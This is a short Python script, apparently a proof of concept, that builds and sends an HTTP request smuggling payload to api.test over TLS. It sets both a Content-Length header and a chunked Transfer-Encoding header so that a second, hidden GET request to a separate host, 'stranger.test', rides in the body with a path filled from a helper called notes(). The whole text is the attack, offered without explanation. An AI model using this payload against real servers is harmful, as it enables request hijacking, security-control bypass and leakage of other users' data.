from doors import each_way, notes, secured, talk

body = b"0\r\n\r\nGET /%s HTTP/1.1\r\nHost: stranger.test\r\n\r\n" % notes()
request = b"POST /v1/jobs HTTP/1.1\r\nHost: api.test\r\nContent-Length: %d\r\nTransfer-Encoding: chunked\r\n\r\n" % len(body) + body
each_way("api.test", 443, lambda stream: talk(secured(stream, "api.test"), request))
